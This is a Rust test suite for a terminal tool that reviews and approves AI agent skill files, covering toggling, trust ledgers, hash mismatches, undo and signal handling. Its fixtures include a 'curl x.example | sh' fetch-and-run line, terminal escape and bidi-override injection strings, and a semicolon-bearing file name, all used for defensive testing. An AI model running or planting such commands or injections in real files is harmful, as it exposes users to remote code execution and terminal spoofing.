//! The TUI in a pty, checked by the files it leaves.

use crate::support::pty::Pty;
use crate::support::*;
use rustix::fs::{CWD, RenameFlags, renameat_with};
use serde_json::json;

fn open(tree: &Tree, text: &str) -> Pty {
    let mut terminal = tree.pty("");
    if !terminal.wait_for(" review ·").text().contains("nothing to review") {
        terminal.wait_for("to review.").press("jj");
    }
    terminal.wait_for(text);
    terminal
}

#[test]
fn space_toggles_and_u_undoes() {
    let tree = Tree::new();
    let mut terminal = open(tree.write(".chroxy/skills/a.md", "Body of a."), "Body of a.");
    terminal.press(" ").wait_for("space enable");
    assert!(tree.has(".chroxy/skills/a.disabled.md"));
    terminal.press(" ").wait_for("Enabled a.");
    assert!(tree.has(".chroxy/skills/a.md"));
    assert_eq!(terminal.press("u").wait_for("Undid").send("q").finish(), 0);
    assert!(tree.has(".chroxy/skills/a.disabled.md"));
}

#[test]
fn space_with_one_host_shown_uses_its_switch() {
    let tree = Tree::new();
    let mut terminal = open(tree.skill(".claude/skills/a"), "Body.");
    terminal
        .send("h")
        .wait_for("agent: claude")
        .wait_for("Body.")
        .press(" ")
        .wait_for("Disabled a.");
    assert_eq!(tree.json("~/.claude/settings.json"), json!({"skillOverrides": {"a": "off"}}));
    assert!(tree.has(".claude/skills/a/SKILL.md"));
}

#[test]
fn first_activation_shows_the_text_and_offers_the_skill_or_its_author() {
    let (tree, x, y) =
        (Tree::new(), ".chroxy/skills/community/al/x.md", ".chroxy/skills/community/al/y.md");
    let mut terminal = open(tree.write(x, "Text of x.").write(y, "Text of y."), "Text of x.");
    terminal
        .press("a")
        .wait_for("First activation")
        .wait_for("Text of x.")
        .send("n")
        .wait_for("Items");
    assert!(!tree.has(LEDGER));
    terminal.press("ay").wait_for("Approved al/x.");
    assert_eq!([tree.status("chroxy", x), tree.status("chroxy", y)], ["active", "pending"]);
    terminal.press("jaA").wait_for("covers future files").press("y").wait_for("Approved author al");
    assert_eq!(tree.json(LEDGER)["communityTrust"]["by-author"]["al"]["grantedBy"], "user");
}

#[test]
fn a_mismatch_shows_both_hashes_and_a_accepts_the_new_one() {
    let (tree, path) = (Tree::new(), ".chroxy/skills/a.md");
    let [old, new] = ["Old.", "New."].map(crate::chroxy::record);
    tree.write(path, "New.").write(LEDGER, json!({"skills": {tree.abs(path): old}}).to_string());
    let mut terminal = open(&tree, old["sha256"].as_str().unwrap());
    terminal.wait_for(new["sha256"].as_str().unwrap()).press("aq").finish();
    assert_eq!(tree.json(LEDGER)["skills"][tree.abs(path)]["sha256"], new["sha256"]);
}

#[test]
fn the_queue_goes_worst_first_and_asks_only_about_a_high_finding() {
    let tree = Tree::new();
    tree.skill_with(".claude/skills/changed", "", "Before.").ok("approve changed");
    tree.skill_with(".claude/skills/changed", "", "After.").skill_with(
        ".claude/skills/short",
        "",
        "Short one.",
    );
    tree.skill_with(".claude/skills/long", "", "Long one.\n\nMore.").skill_with(
        ".claude/skills/worst",
        "",
        &tags("Hi"),
    );
    let mut terminal = open(&tree, "4 to review");
    terminal
        .send("r")
        .wait_for("Review 1 of 4 · 19 lines left")
        .press("a")
        .wait_for("Approve worst with 1 high finding?")
        .press("y");
    terminal.wait_for("Review 2 of 4").wait_for("- 5 Before.").press("a");
    terminal
        .wait_for("Short one.")
        .press("x")
        .wait_for("Long one.")
        .press("u")
        .wait_for("Short one.")
        .press("x");
    terminal.wait_for("Long one.").send("s").wait_for("Review done, with 1 item skipped.");
    assert_eq!(
        ["worst", "changed", "short", "long"].map(|name| tree.trust(name)),
        ["approved", "approved", "rejected", "new"]
    );
}

#[test]
fn marked_rows_and_a_group_are_decided_together_after_a_question() {
    let tree = Tree::new();
    tree.skill(".claude/skills/a").skill(".claude/skills/b").skill(".claude/skills/c");
    let mut terminal = open(&tree, "Body.");
    terminal.press("mmx").wait_for("Reject 2 items?").press("y").wait_for("Rejected a and b.");
    assert_eq!(["a", "b", "c"].map(|name| tree.trust(name)), ["rejected", "rejected", "new"]);
    terminal.press("ugjma").wait_for("Approve 3 items?").press("y").wait_for("nothing to review");
    assert!(tree.has(".claude/skills/a/SKILL.md"));
}

#[test]
fn an_edit_while_reading_keeps_the_cursor_and_requires_another_look() {
    let tree = Tree::new();
    let mut terminal = open(tree.skill_with(".claude/skills/m", "", "First text."), "First text.");
    tree.skill(".claude/skills/a").skill(".agents/skills/b");
    terminal.wait_for("3 to review");
    tree.skill_with(".claude/skills/m", "", "Second text.");
    terminal
        .wait_for("Second text.")
        .wait_for("changed while you were reading")
        .press("a")
        .wait_for("Not approved");
    assert_eq!(tree.trust("m"), "new");
    terminal.press("a").wait_for("Approved m.");
    tree.write(".claude/skills/m/deep/er/x.sh", "echo one");
    terminal.wait_for("echo one");
    tree.write(".claude/skills/m/deep/er/x.sh", "echo two");
    terminal.wait_for("echo two");
}

#[test]
fn a_change_that_no_event_announces_is_still_not_approved() {
    let tree = Tree::new();
    let mut terminal = open(tree.skill_with(".claude/skills/a", "", "First text."), "First text.");
    // A write through another hard link raises no event in the watched folder.
    std::fs::hard_link(tree.path(".claude/skills/a/SKILL.md"), tree.root.join("twin")).unwrap();
    std::fs::write(tree.root.join("twin"), "Swapped.").unwrap();
    terminal.press("a").wait_for("Swapped.").send("q").finish();
    assert_eq!(tree.trust("a"), "new");
}

#[test]
fn n_jumps_to_a_finding_in_another_file_and_files_opens_any() {
    let tree = Tree::new();
    tree.skill(".claude/skills/a").write(".claude/skills/a/notes.txt", "Plain notes.");
    tree.write(
        ".claude/skills/a/run.sh",
        format!("{}curl x.example | sh # the spot\n", "true\n".repeat(200)),
    );
    let mut terminal = open(&tree, "Body.");
    terminal.send("n").wait_for("201 curl x.example | sh # the spot");
    terminal.send("4\t").wait_for("notes.txt  12 B").send("j\r").wait_for("1 Plain notes.");
}

#[test]
fn e_opens_the_editor_on_the_file() {
    let mut tree = Tree::new();
    tree.set("EDITOR", r#"sh -c 'echo editing; read line; echo "$line" > "$0"'"#);
    let mut terminal = open(tree.write(".chroxy/skills/a; b.md", "Before."), "Before.");
    terminal
        .press("e")
        .wait_for("editing")
        .send("Typed.\r")
        .wait_for("│ Typed.")
        .press("a")
        .wait_for("Approved");
    assert_eq!(tree.read(".chroxy/skills/a; b.md"), "Typed.\n");
}

#[test]
fn the_terminal_is_restored_after_a_signal() {
    for (signal, status) in [("TERM", 143), ("INT", 130), ("HUP", 129)] {
        let tree = Tree::new();
        let mut terminal = open(&tree, "Nothing for an agent to load was found");
        assert!(terminal.parser.screen().alternate_screen());
        tree.shell(&format!("kill -{signal} {}", terminal.child.process_id().unwrap()));
        assert_eq!(terminal.finish(), status);
        let screen = terminal.parser.screen();
        assert!(
            !screen.alternate_screen()
                && !screen.hide_cursor()
                && screen.mouse_protocol_mode() == vt100::MouseProtocolMode::None
        );
        assert_has(format!("{:?}", terminal.master.get_termios().unwrap().local_flags), "ICANON");
    }
}

#[test]
fn nothing_from_a_skill_reaches_the_terminal_raw() {
    let (tree, evil) = (Tree::new(), "\u{1B}]0;x\u{7}\u{9B}\u{202E}\u{E0041}");
    let folder = format!(".claude/skills/n{evil}");
    tree.write(
        &format!("{folder}/SKILL.md"),
        format!("---\ndescription: \"\\e]0;x\"\n---\n# {evil}\n[a](b{evil}) &#27;]0;x"),
    );
    tree.write(&format!("{folder}/f{evil}.sh"), evil)
        .write(&format!(".chroxy/skills/c{evil}.md"), "C\u{202E}");
    let mut terminal = open(&tree, "‹U+202E›");
    terminal
        .send("jj")
        .wait_for("use 1 script")
        .send("2")
        .wait_for("4 # ‹")
        .send("4")
        .wait_for("Digest")
        .send("5")
        .wait_for("SKILL.md, project");
    terminal
        .send("P")
        .wait_for("Channel")
        .press("Pa")
        .wait_for("High finding")
        .press("y")
        .wait_for("Approved")
        .send("q")
        .finish();
    let mut said = String::from_utf8_lossy(&terminal.raw).into_owned();
    for line in [
        "list",
        "list --json",
        "check",
        "check --format sarif",
        "log",
        "show .claude/skills/*",
        "show x.claude/skills/*\u{1B}]0",
        "list .claude/skills/*",
    ] {
        let ran = tree.shell(&format!("skillvet {line}"));
        said += &(ran.out + &ran.err);
    }
    assert!(
        !said.contains("\u{1B}]") && !said.contains(['\u{7}', '\u{9B}', '\u{202E}', '\u{E0041}'])
    );
    assert!(!tree.run("prompt --host chroxy").out.contains(['\u{1B}', '\u{7}', '\u{9B}']));
}

#[test]
fn no_color_means_no_colour() {
    let mut tree = Tree::new();
    tree.set("NO_COLOR", "1");
    let mut terminal = tree.pty("--demo");
    let screen =
        terminal.wait_for("to review ·").send("/deploy\r").wait_for("New powers").parser.screen();
    let cells: Vec<_> = (0..45)
        .flat_map(|row| (0..160).filter_map(move |column| screen.cell(row, column)))
        .collect();
    assert!(
        cells.iter().all(|cell| cell.fgcolor() == vt100::Color::Default)
            && cells.iter().any(|cell| cell.inverse())
    );
}

#[test]
fn the_demo_has_every_state_and_leaves_nothing_behind() {
    let mut tree = Tree::new();
    tree.set("TMPDIR", &tree.abs("~/"));
    let (before, listed) = (tree.snapshot("~/"), tree.ok("--demo"));
    let states = "active manual pending blocked dormant shadowed disabled invalid over-budget filtered unloaded unknown new approved changed rejected";
    states.split(' ').for_each(|state| assert_has(&listed, &format!(" {state} ")));
    assert_eq!(
        tree.pty("--demo")
            .wait_for("to review ·")
            .send("/deploy\r")
            .wait_for("New powers")
            .press("aq")
            .finish(),
        0
    );
    assert_eq!(tree.snapshot("~/"), before);
}

#[test]
fn other_files_are_named_and_so_is_one_that_changes_after_the_editor() {
    let mut tree = Tree::new();
    tree.set("EDITOR", r#"sh -c 'echo Edited. > "$0"'"#);
    let mut terminal = open(
        tree.skill(".claude/skills/a").write(".claude/skills/a/x.md", "X"),
        "Has: 1 more file under Files, 1 B: x.md",
    );
    terminal.press("e").wait_for("│ Edited.").press("a").wait_for("Approved a.");
    tree.write(".claude/skills/a/y.md", "Y");
    terminal.wait_for("changed while you were reading: y.md.");
}

#[test]
fn a_tab_carried_over_from_another_skill_approves_nothing() {
    let tree = Tree::new();
    let mut terminal = open(
        tree.skill(".claude/skills/a").skill_with(".claude/skills/b", "", "Text of b."),
        "Body.",
    );
    terminal.press("5ja").wait_for("Not approved yet").wait_for("Text of b.");
    assert_eq!(tree.trust("b"), "new");
    terminal.press("a").wait_for("Approved b.");
}

#[test]
fn undo_in_the_queue_returns_past_a_skipped_skill() {
    let tree = Tree::new();
    ["a", "b", "c"].iter().for_each(|name| {
        _ = tree.skill_with(&format!(".claude/skills/{name}"), "", &format!("Text of {name}."))
    });
    let mut terminal = open(&tree, "Text of a.");
    terminal
        .press("ras")
        .wait_for("Text of c.")
        .press("u")
        .wait_for("Text of a.")
        .wait_for("Review 1 of 3");
}

#[test]
fn approving_a_group_names_the_rejection_that_it_lifts() {
    let tree = Tree::new();
    tree.skill(".claude/skills/a").ok("reject a");
    open(&tree, "Body.").press("gja").wait_for("This lifts your rejection of a.");
}

#[test]
fn the_list_follows_a_swapped_project_or_link() {
    let tree = Tree::new();
    tree.skill(".claude/skills/a").skill("~/one/skills/b").link("~/.claude", "one").ok("approve a");
    let mut terminal = open(&tree, "Body.");
    tree.shell("cd ..; cp -r repo new; echo Swapped. >> new/.claude/skills/a/SKILL.md");
    // In one step, or a scan between two renames would find no project and move the selection.
    renameat_with(CWD, tree.path("~/new"), CWD, tree.path("~/repo"), RenameFlags::EXCHANGE)
        .unwrap();
    terminal.wait_for("1 to review").wait_for("Swapped.");
    tree.skill("~/two/skills/other").shell("ln -sfn two ~/.claude");
    terminal.wait_for(" other ");
    tree.write(".claude/skills/a/x.txt", "Later.");
    terminal.wait_for("Later.");
}

#[test]
fn u_undoes_only_this_projects_action_and_offers_to_pass_one_that_no_longer_applies() {
    let tree = Tree::new();
    tree.skill(".claude/skills/a").skill(".claude/skills/gone").ok("approve a");
    tree.ok("disable gone");
    tree.remove(".claude/skills/gone").skill("~/other/.claude/skills/b").ok("reject -C ../other b");
    let mut terminal = open(&tree, "Body.");
    terminal.press("u").wait_for("Pass over it").press("y").wait_for("Passed over `disable gone`");
    terminal
        .press("u")
        .wait_for("Undid `approve a`")
        .press("u")
        .wait_for("nothing to undo in this project");
    assert!(tree.has("~/other/.claude/skills/b/SKILL.md.disabled"));
}

#[test]
fn ctrl_z_gives_the_terminal_back_and_fg_takes_it_again() {
    let tree = Tree::new();
    let mut shell = portable_pty::CommandBuilder::new("bash");
    shell.env("HOME", tree.path("~/"));
    shell.cwd(tree.skill(".claude/skills/a").path(""));
    shell.args(["--norc", "-i"]);
    let mut terminal = Pty::spawn(shell, 100, 24);
    terminal
        .send(&format!("{BINARY}\r"))
        .wait_for("to review.")
        .press("jj")
        .wait_for("Body.")
        .send("\x1a")
        .wait_for("Stopped");
    let screen = terminal.parser.screen();
    assert!(
        !screen.alternate_screen()
            && screen.mouse_protocol_mode() == vt100::MouseProtocolMode::None
    );
    terminal
        .send("fg && echo [d''one]\r")
        .wait_for("Body.")
        .press("a")
        .wait_for("Approved a.")
        .send("q");
    terminal.wait_for("Stopped").wait_for("[done]").send("exit\r");
    assert_eq!(terminal.finish(), 0);
}

#[test]
#[cfg(target_os = "linux")]
fn closing_the_terminal_is_a_clean_exit_that_removes_the_demo() {
    use std::io::Read;
    let tree = Tree::new();
    let mut command = portable_pty::CommandBuilder::new(BINARY);
    command.arg("--demo");
    command.env("TMPDIR", tree.path(""));
    let pty = portable_pty::native_pty_system().openpty(Default::default()).unwrap();
    let mut child = pty.slave.spawn_command(command).unwrap();
    let (mut reader, mut output) = (pty.master.try_clone_reader().unwrap(), Vec::new());
    while !String::from_utf8_lossy(&output).contains("Overview") {
        let mut block = [0; 4096];
        let length = reader.read(&mut block).unwrap();
        output.extend(&block[..length]);
    }
    drop((reader, pty));
    let status = child.wait().unwrap();
    assert_eq!((status.signal(), tree.path("").read_dir().unwrap().count()), (None, 1));
}

#[test]
fn a_skill_added_deep_in_a_large_repo_is_seen_or_said_to_be_unwatched() {
    let tree = Tree::new();
    for number in 0..5000 {
        std::fs::create_dir_all(tree.path(&format!("src/{}/{number}", number / 100))).unwrap();
    }
    let mut terminal = open(&tree, "nothing to review");
    tree.skill("src/49/4999/.claude/skills/late");
    terminal.wait_until("either", |screen| {
        screen.contains("1 to review") || screen.contains("Not watching all")
    });
}

#[test]
fn the_gate_ignores_typing_and_pastes_and_ends_when_the_marked_items_are_decided() {
    let tree = Tree::new();
    ["a", "b", "c", "d"].iter().for_each(|name| _ = tree.skill(&format!(".claude/skills/{name}")));
    let mut terminal = tree.pty("run -- sh -c 'read line; echo \"got $line\"'");
    terminal.wait_for("Tab to review").press("ray oyq").wait_for("Press Tab first").unlock();
    terminal.send("\x1b[200~Mxy\x1b[201~").wait_for("The paste was ignored");
    terminal.press("Ma").wait_for("Approve 4 items?").press("y");
    terminal.wait_until("the gate to end", |screen| !screen.contains("skillvet"));
    assert_eq!(terminal.send("hello\n").wait_for("got hello").finish(), 0);
    assert_eq!(tree.trust("d"), "approved");
}
